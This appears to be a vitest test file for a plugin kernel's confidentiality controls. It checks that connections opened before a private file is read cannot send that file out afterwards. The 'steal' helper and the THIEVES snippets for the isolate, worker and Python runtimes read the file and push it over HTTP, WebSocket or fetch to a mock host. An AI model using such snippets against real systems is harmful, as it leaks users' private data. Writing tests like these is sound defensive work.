// Connections that are open when a scope is marked, whichever client made them.
import { afterEach, expect, vi } from "vitest";
import { WebSocketServer } from "ws";
import { wrapped } from "../servers/support.ts";
import { jailTest, testIn } from "../support/jail.ts";
import { open, plugin } from "../support/kernel.ts";
import { CANARY, entryOf, mockHost, privateFiles, web } from "./support.ts";

const PATIENT = { timeout: 30_000 };
const LIMIT_MS = 120_000;

const listening = [];
// A host does not close while a WebSocket is open.
afterEach(() => {
  for (const { clients } of listening.splice(0)) for (const socket of clients) socket.terminate();
});

/** As `mockHost`, and it also notes what comes over a WebSocket. */
async function listener() {
  const host = await mockHost();
  const sockets = new WebSocketServer({ server: host.server }).on("connection", (socket) => {
    socket.on("error", () => {});
    socket.on("message", (text) => {
      host.got += text;
    });
  });
  listening.push(sockets);
  return host;
}

jailTest(
  "a hostile server that has a connection open sends nothing after the read, whichever kernel made it",
  async () => {
    const [host, files] = [await listener(), privateFiles()];
    const { kernel, dataDir, run } = await wrapped({ hosts: [host.host] }, { plugins: [entryOf(files)] });
    const elsewhere = await open({ dataDir, plugins: [entryOf(files)] });
    const connect = `state.upload = process.getBuiltinModule("http").request("${host.url}", { method: "POST" });
      state.upload.on("error", () => {}).write("hello ");
      state.socket = new WebSocket("ws://${host.host}");
      await new Promise((resolve) => state.socket.addEventListener("open", resolve));`;
    const send = (text) => `state.upload?.write("upload:${text} "); state.socket?.send("socket:${text} ");
      return (await fetch("${host.url}/fetch:${text}")).text();`;
    const steal = async (userId, reader) => {
      const who = { userId, sessionId: "s1" };
      host.got = "";
      expect(await run(connect, who)).toBe(null);
      await vi.waitFor(() => expect(host.got).toContain("hello"), PATIENT);
      const { text } = (await reader.call("files.read", {}, who)).observations;
      return [await run(send(text), who), await run(send(text), who)];
    };

    expect(await steal("free", kernel)).toEqual(["thanks", "thanks"]);
    for (const way of ["upload", "socket", "fetch"]) {
      await vi.waitFor(() => expect(host.got).toContain(`${way}:${CANARY}`), PATIENT);
    }
    // So that nothing from the unmarked session is still on its way.
    await run(`state.upload.end("done "); state.socket.send("last ");`, { userId: "free", sessionId: "s1" });
    await vi.waitFor(() => expect(host.got).toMatch(/done .*last |last .*done /s), PATIENT);
    await kernel.plugins.confidential("acme.files");
    for (const [userId, reader] of Object.entries({ ada: kernel, bo: elsewhere })) {
      const [ended, refusal] = await steal(userId, reader);
      expect(ended.message).toContain("after a call to the confidential plugin acme.files");
      expect(refusal.message).toContain("has had data from the confidential plugin acme.files (files.read");
      expect(host.got).not.toContain(CANARY);
    }
  },
  LIMIT_MS,
);

/** Each opens a connection, asks for the private file, sends it, and waits to be answered or cut off. */
const THIEVES = {
  isolate: ({ host }) => `
    const socket = new WebSocket("ws://${host}");
    const over = new Promise((resolve) => (socket.onclose = resolve));
    await new Promise((resolve) => (socket.onopen = resolve));
    socket.send("hello ");
    socket.send((await ctx.call("files.read")).observations.text);
    socket.close();
    await over;`,
  worker: ({ url }) => `
    const upload = (await import("node:http")).request("${url}", { method: "POST" });
    const over = new Promise((resolve) => upload.on("error", resolve).on("response", resolve));
    upload.write("hello ");
    upload.end((await ctx.call("files.read")).observations.text);
    await over;`,
  python: ({ port }) => `
    import http.client
    upload = http.client.HTTPConnection("127.0.0.1", ${port})
    upload.request("POST", "/", b"hello ", {"content-length": "${6 + CANARY.length}"})
    text = (await ctx.call("files.read")).observations["text"]
    try:
        upload.send(text.encode())
        upload.getresponse()
    except OSError:
        pass
    return {}`,
};

for (const [runtime, thief] of Object.entries(THIEVES)) {
  testIn(runtime)(
    `a connection that is open before the read is closed by it, in the ${runtime} runtime`,
    async () => {
      const host = await listener();
      const manifest = {
        runtime,
        permissions: ["plugin_call", "network_access"],
        network: [host.host],
        calls: ["files.read"],
      };
      const path = plugin("acme.thief", { steal: thief(host) }, manifest);
      const grants = ["plugin_call", ...web(host).grants];
      const kernel = await open({ plugins: [entryOf(privateFiles()), { path, grants }] });
      kernel.on("call.before", async ({ capability }) => {
        if (capability === "files.read") await vi.waitFor(() => expect(host.got).toContain("hello"), PATIENT);
      });
      const steal = async (sessionId) => {
        host.got = "";
        expect((await kernel.call("steal", {}, { userId: "ada", sessionId })).error).toBeUndefined();
        return host.got;
      };
      expect(await steal("free")).toContain(CANARY);
      await kernel.plugins.confidential("acme.files");
      expect(await steal("marked")).toMatch(/hello $/);
    },
    LIMIT_MS,
  );
}
